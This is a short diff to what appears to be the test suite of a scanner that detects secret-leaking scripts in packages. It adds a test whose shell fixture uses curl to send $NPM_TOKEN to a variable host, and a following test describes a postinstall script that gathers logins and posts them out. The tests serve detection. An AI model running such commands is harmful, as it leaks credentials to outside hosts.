@@ -151,6 +151,11 @@ def test_the_end_of_a_script_with_nested_loops_is_reached(last, is_danger):
     assert found == ({("remote.dangerous", "secret-sent")} if is_danger else set())
 
 
+def test_a_long_script_s_branches_are_still_told_apart():
+    choice = f'to=https://tools.corp.test\nif test -e a; then to={NEW}; fi\ncurl -H "Authorization: $NPM_TOKEN" $to\n'
+    assert dangers({"release.sh": "make\n" * 600 + choice}) == {("remote.dangerous", "secret-sent")}
+
+
 def test_nx():
     """A postinstall script sets the machine's agents to search, gathers logins, and posts them to a known forge."""
     code = f"""
